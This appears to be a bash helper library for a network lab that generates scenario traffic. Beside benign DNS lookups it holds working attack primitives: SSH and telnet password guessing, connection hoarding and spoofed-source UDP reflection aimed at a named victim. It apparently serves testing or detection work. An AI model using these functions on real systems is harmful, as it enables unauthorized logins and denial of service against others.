# What the commands of the scenario tables are written with.

# during SECONDS COMMAND...: interrupts the command after that time.  Only an early failure is an error.
during() {
    local status=0
    timeout -s INT -k 8 "$@" || status=$?
    ((status == 0 || status == 124 || status == 137))
}

# repeat COUNT PAUSE COMMAND...: carries on after failures.  {} stands for the round's number.
repeat() {
    local round words=("${@:3}")
    for ((round = 1; round <= $1; round++)); do
        "${words[@]//'{}'/$round}" || true
        sleep "$2"
    done
}

# together COUNT PAUSE COMMAND...: the same, but no round waits for the one before.
together() (
    repeat "$1" "$2" spawn "${@:3}"
    wait
)

spawn() { "$@" & }

# words=COUNT: writes made-up wrong passwords of mixed length to the file `words`, and some user names to `users`.
with_words() {
    local number stems=(lamp admin cam root meter streetlight pw service gateway x)
    for ((number = 0; number < $1; number++)); do
        echo "${stems[RANDOM % ${#stems[@]}]}$number$((RANDOM % 10 ** (RANDOM % 4)))"
    done >words
    printf '%s\n' admin support guest installer >users
}

# guess PAUSE COMMAND...: runs the command once for each of the words, which {} stands for.
guess() {
    local word list words=("${@:2}")
    mapfile -t list <words
    for word in "${list[@]}"; do
        "${words[@]//'{}'/$word}" || true
        sleep "$1"
    done
}

# hoard COUNT PAUSE PORT [GREETING]: opens connections, says at most the greeting, and holds them for 25 s more.
hoard() (
    local round socket
    for ((round = 0; round < $1; round++)); do
        exec {socket}<>"/dev/tcp/${server:?}/$3"
        printf '%b' "${4:-}" >&"$socket"
        sleep "$2"
    done
    sleep 25
)

# reflect PORT INTERVAL QUERY: asks each reflector 300 times in the victim's name.
reflect() (
    local number
    printf '%b' "$3" >query
    for number in {200..211}; do
        during 20 hping3 -nq --udp -a "${victim:?}" -p "$1" -c 300 -i "$2" -E query -d "$(wc -c <query)" "10.77.2.$number" &
    done
    wait
)

# ssh_password PASSWORD ARGUMENT...
ssh_password() { sshpass -p "$1" ssh -F ssh.conf -o PubkeyAuthentication=no -o NumberOfPasswordPrompts=1 "${@:2}"; }

# telnet_login PASSWORD [SECONDS]: logs in and runs a command.  With SECONDS, it types a key at a time at about that pace.
telnet_login() {
    expect - "${server:?}" "$1" "${2:-0}" <<'END'
lassign $argv server password pace
proc type {text} {
    global pace send_human
    if {$pace == 0} { send "$text\r"; return }
    set send_human [list $pace $pace 2 0.02 1]
    send -h "$text\r"
}
spawn inetutils-telnet $server
expect "login: " { type admin }
expect "assword: " { sleep .1; type $password }
expect "incorrect" exit {$ } { type "uname" }
expect {$ } { type exit }
expect eof
END
}

# look_up COUNT PAUSE TYPE NAME: {} in the name stands for a number.
look_up() { repeat "$1" "$2" dig +short +tries=1 +time=1 "@$server" "$4" "$3"; }

# Names of the kind that browsers and cloud clients ask for.
browse_names() {
    local round sites=(news shop video maps mail weather cloud updates) hosts=(www api static img login telemetry)
    for ((round = 0; round < $1; round++)); do
        local site=${sites[RANDOM % ${#sites[@]}]}.example
        dig +short "@$server" "${hosts[RANDOM % ${#hosts[@]}]}.$site" A "$site" AAAA
        ((round % 4)) || dig +short "@$server" "$(printf 'e%x%x' $RANDOM $RANDOM).edge.cdn.example"
        sleep .2
    done
}
